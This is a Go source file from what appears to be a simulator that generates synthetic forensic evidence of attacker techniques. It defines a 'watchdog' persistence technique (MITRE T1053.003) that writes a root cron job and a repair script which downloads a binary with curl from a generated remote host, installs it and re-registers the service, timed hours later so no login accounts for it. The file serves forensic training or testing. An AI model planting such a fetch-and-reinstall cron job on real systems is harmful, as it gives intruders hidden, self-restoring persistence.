package technique

import (
	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/sim"
)

var watchdog = &Technique{
	Name: "watchdog", Stage: stage.Persistence, ID: "T1053.003", Needs: Root,
	Twin: "A vendor's agent that sets up its own repair job",
	Variations: []Variation{
		{Is: "a service that later adds a job to fetch it again", Do: func(a *Act) {
			program := a.programPath()
			a.install(program, a.client())
			a.service("ExecStart=" + program + "\n")
			addRepairJob(a, program)
		}},
	},
}

// addRepairJob is the program's doing, hours after the session, so no login explains its files.
func addRepairJob(a *Act, program string) {
	at := min(a.Session.Now+sim.During(a.Stream, sim.Hour, 20*sim.Hour), a.Host.End-2*sim.Minute)
	script, schedule := a.programPath(), a.schedule()
	repair := a.script(
		"agent="+program,
		`if [ ! -x "$agent" ]; then`,
		`  curl -fsS https://`+a.newRemote()+`/releases/current.gpg | gpgv --keyring /etc/site.gpg --output "$agent.new" - || exit 1`,
		`  install -m 755 "$agent.new" "$agent"`,
		"fi",
		`"$agent" --install-service`,
	)
	for _, t := range []*Trace{
		a.create(script, 0o755, at, sim.Text(repair)),
		a.create("/etc/cron.d/"+a.name(), 0o644, at+sim.Second, sim.Text(schedule.String()+" root "+script+"\n")),
	} {
		t.Watchdog = true
	}
	a.Host.CronRan(a.Host.Ticks(schedule, at+sim.Minute), a.Host.Root, script)
}
